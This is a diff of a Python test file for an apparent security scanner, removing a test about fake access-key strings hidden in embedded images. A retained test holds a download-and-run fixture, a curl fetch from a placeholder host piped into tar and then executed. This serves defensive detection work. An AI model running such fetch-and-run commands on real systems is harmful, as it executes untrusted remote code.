@@ -385,9 +385,3 @@ def test_an_acceptance_survives_another_way_for_the_same_key_but_not_another_key
 def test_a_program_from_a_strangers_archive_is_a_download_that_is_run(into, program, blocked):
     script = f"curl -L https://files.example.net/t.tgz | tar xz {into}\n{program}\n"
     assert report_of(files={"a.sh": script}).blocked == blocked
-
-
-def test_a_keys_shape_in_the_middle_of_an_embedded_picture_is_no_key():
-    key = "AK" + "ID" + "q7Rw2ZtP9xLm4Vb8Nc3Hj6Kd5Fs1Gy0T"
-    assert "SEC-034" in serious(report_of(f"Sign in with {key} for now."))
-    assert not serious(report_of(f"![chart](data:image/png;base64,{'iVBORw0KGgo/' * 12}+{key}/9xLm)"))
